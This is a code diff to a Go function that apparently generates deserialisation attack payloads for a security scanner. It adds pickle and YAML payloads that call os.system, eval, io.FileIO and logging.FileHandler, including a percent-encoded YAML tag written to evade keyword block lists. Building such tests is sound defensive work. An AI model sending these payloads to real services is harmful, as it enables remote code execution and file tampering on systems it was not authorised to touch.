@@ -20,9 +20,14 @@ func deserialisationAttacks(c Context) []Attack {
 	if c.Lang != "javascript" {
 		own = []string{
 			"cio\nFileIO\n(V{{CANARY}}\nVw\ntR.", "cos\nsystem\n(V" + touch + "\ntR.", "cbuiltins\neval\n(V" + pythonEffect + "\ntR.",
+			// No list of forbidden words names every class that makes a file.
+			"clogging\nFileHandler\n(V{{CANARY}}\ntR.",
 			`{"py/reduce": [{"py/function": "os.system"}, {"py/tuple": ["` + touch + `"]}]}`, pythonEffect,
 		}
-		yaml = []string{`!!python/object/apply:os.system ["` + touch + `"]`, `!!python/object/new:io.FileIO ["{{CANARY}}", "w"]`}
+		yaml = []string{
+			`!!python/object/apply:os.system ["` + touch + `"]`, `!!python/object/new:io.FileIO ["{{CANARY}}", "w"]`,
+			`!<tag:yaml.org,2002:%70ython/%6Fbject/%61pply:logging.FileHandler> ["{{CANARY}}"]`,
+		}
 	}
 	if c.Lang != "python" {
 		function := "function () { " + scriptEffect + " }"
